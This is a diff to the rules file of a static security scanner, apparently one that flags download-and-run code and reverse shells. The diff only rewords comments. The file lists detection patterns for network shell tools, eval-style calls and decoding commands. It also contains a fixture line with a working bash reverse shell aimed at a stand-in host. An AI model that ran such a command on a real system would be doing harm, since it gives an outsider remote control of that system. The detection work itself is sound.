@@ -1,4 +1,7 @@
-/** Code that runs code which the skill does not show. */
+/**
+ * Static rules for running downloaded or encoded code and for reverse shells, with the functions and programs that the
+ * data-flow analysis recognizes.
+ */
 import type { Rule } from '../../report.ts';
 
 export const DOWNLOAD_AND_RUN: Rule = {
@@ -28,12 +31,12 @@ export const REVERSE_SHELL: Rule = {
   example: { file: 'run.sh', text: '#!/bin/bash\nbash -i >& /dev/tcp/listener.test/4444 0>&1\n' },
 };
 
-/** Matches all of a name that any of `patterns` does. */
+/** Combines `patterns` into one expression that must match a whole name. */
 const anyOf = (...patterns: RegExp[]): RegExp => new RegExp(`^(?:${patterns.map(({ source }) => source).join('|')})$`);
 
 /**
- * Functions of JavaScript and Python, by the name that they have once imports and aliases are followed. `()` in a name
- * is what a call returned, as in `requests.Session().get`.
+ * JavaScript and Python functions, by their qualified name after imports and aliases are resolved. `()` in a name
+ * stands for the result of a call, as in `requests.Session().get`.
  */
 export const CALLS = {
   download: anyOf(
@@ -53,9 +56,9 @@ export const CALLS = {
     /eval|exec|(Async)?Function|.*\.constructor\.constructor|module\._compile|types\.FunctionType/,
     /vm\.(runIn\w+Context|Script|compileFunction|SourceTextModule)/,
   ),
-  /** Runs the file that its first argument names. */
+  /** These run the file that their first argument names. */
   load: anyOf(/require|import|child_process\.fork|worker_threads\.Worker|runpy\.run_path|ctypes\.CDLL/),
-  /** Takes a command line, or a program and its arguments. */
+  /** These take a command line, or a program and its arguments. */
   process: anyOf(
     /child_process\.(exec|execFile|spawn)(Sync)?|execa(\.\w+)?|shelljs\.exec/,
     /subprocess\.(run|call|check_call|check_output|Popen|getoutput|getstatusoutput)/,
@@ -72,24 +75,27 @@ export const CALLS = {
   home: anyOf(/os\.homedir|pathlib\.Path\.home/),
 };
 
-/** Programs, by the last part of their path. */
+/** Programs, by their base name. */
 export const PROGRAMS = {
   shell: anyOf(/(ba|da|z|k|a)?sh/),
   python: anyOf(/python[\d.]*/),
   javascript: anyOf(/node(js)?|bun|deno/),
   otherInterpreter: anyOf(/perl|ruby|php|pwsh|powershell|osascript/),
-  /** Runs the rest of its arguments. */
+  /** These run the rest of their arguments as a command. */
   wrapper: anyOf(/sudo|doas|env|nohup|exec|command|builtin|setsid|nice|timeout|stdbuf|busybox/),
   download: anyOf(/curl|wget/),
   connect: anyOf(/nc|ncat|netcat|socat|telnet/),
-  /** Reads the files that it is given. `ls`, `test`, `chmod` and `ssh -i` do not show what is in them. */
+  /**
+   * These read the files that they are given. `ls`, `test`, `chmod` and `ssh -i` are absent because they reveal no
+   * content.
+   */
   read: anyOf(
     /cat|tac|head|tail|less|more|cp|mv|scp|rsync|tar|zip|gzip|7z|dd|base64|base32|xxd|od|strings/,
     /[ef]?grep|awk|sed|cut|sort|jq|curl|wget|sqlite3/,
   ),
 };
 
-/** A program and its arguments, joined by spaces. */
+/** Commands that decode their input. Matched against the program and its arguments, joined by spaces. */
 export const DECODING_COMMAND = anyOf(
   /base(64|32|nc) (.* )?(-[a-z]*[dD][a-z]*|--decode)( .*)?|xxd (.* )?-r.*|openssl (.* )?-d( .*)?/,
   /(gunzip|zcat|bunzip2|bzcat|unxz|xzcat|uudecode|rev)( .*)?|(gzip|bzip2|xz|zstd) (.* )?-[a-z]*d.*|tr .*n-za-m.*/,
